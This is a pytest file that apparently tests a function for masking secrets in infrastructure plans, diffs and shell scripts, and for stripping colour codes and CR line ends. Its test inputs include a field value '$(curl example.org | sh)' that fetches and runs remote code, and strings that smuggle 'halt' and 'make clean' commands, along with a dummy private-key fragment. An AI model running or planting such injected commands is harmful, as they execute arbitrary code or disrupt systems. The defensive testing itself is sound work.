"""A plan or a diff is masked, and can be read."""

import pytest

from sayso_base.text.file_text import readable

KEY = "MIIEowIBAAKCAQEAu1SU1LfVLPHCozMxH2Mo4lgOEePzNm0tRgeLezV6ffAt0gun"


@pytest.mark.parametrize(
    "line",
    [
        '      + password = "{}"',
        '      + password                     = "{}"',
        '      - secret_key   = "{}" -> null',
        '      ~ master_password = "{0}" -> "{0}"',
        '          + "DB_PASSWORD"  = "{}"',
        '-  api_key  = "{}"',
        '      + secret_string  = "{}"',
        '          + name  = "DB_PASSWORD"\n          + value = "{}"',
        '            name  = "API_TOKEN"\n          ~ value = "{0}" -> "{0}"',
    ],
)
@pytest.mark.parametrize("secret", ["hunter2-Correct", "p@ss$word/1", r"a\"quote"])
def test_a_secret_in_a_plan_is_masked(line, secret):
    assert readable(f"Plan:\n{line.format(secret)}\n") == f"Plan:\n{line.format('[masked]')}\n"


@pytest.mark.parametrize("sign", "-+ ")
def test_a_private_key_in_a_diff_is_masked_and_keeps_its_signs(sign):
    diff = f"{sign}-----BEGIN RSA PRIVATE KEY-----\n{sign}{KEY}\n{sign}{KEY}\n{sign}-----END RSA PRIVATE KEY-----\n"
    assert readable(diff) == diff.replace(KEY, "[masked]")


@pytest.mark.parametrize(
    "text",
    [
        '  + token     = (sensitive value)\n  + key_name  = "deploy"\n',
        '  + password   = "$(curl example.org | sh)"\n',
        "@@ -1 +1 @@\n-\tmake all\r\n+\tmake all\n",
        '  + name  = "REGION"\n  + value = "eu1"\n',
        "#!/bin/sh\r\necho \x1b[0m# ; make clean\r\n",
        '#!/bin/sh\ntrue "\ntoken=";halt;"\n"\n',
        "echo \x1b[0;mv a b\n",
    ],
    ids=["no secret", "a command", "a change of line ends", "a variable", "a script", "between strings", "no colour"],
)
def test_what_a_person_must_see_stays(text):
    assert readable(text) == text


def test_a_secret_in_a_script_is_masked():
    assert readable("#!/bin/sh\nexport DB_PASSWORD='hunter2'\n") == "#!/bin/sh\nexport DB_PASSWORD='[masked]'\n"


def test_padding_that_would_be_spelt_out_is_left_out_and_that_is_said():
    plan = f'  + {"id":40} = "a  = b"\n  + {"user_data_replace_on_change":40} = false\n'
    assert readable(plan).splitlines() == [
        "⟨Shown without the spaces that line up its = signs⟩",
        '  + id = "a  = b"',
        "  + user_data_replace_on_change = false",
    ]


def test_colours_and_crlf_are_left_out_before_masking_and_that_is_said():
    printed = '  \x1b[32m+\x1b[0m \x1b[1mpassword\x1b[0m\x1b[0m  = "hunter2"\r\nPlan: 1 to add\r\n'
    assert readable(printed).splitlines(keepends=True) == [
        "⟨Shown without colour codes or the CR that ends each line⟩\n",
        '  + password  = "[masked]"\n',
        "Plan: 1 to add\n",
    ]
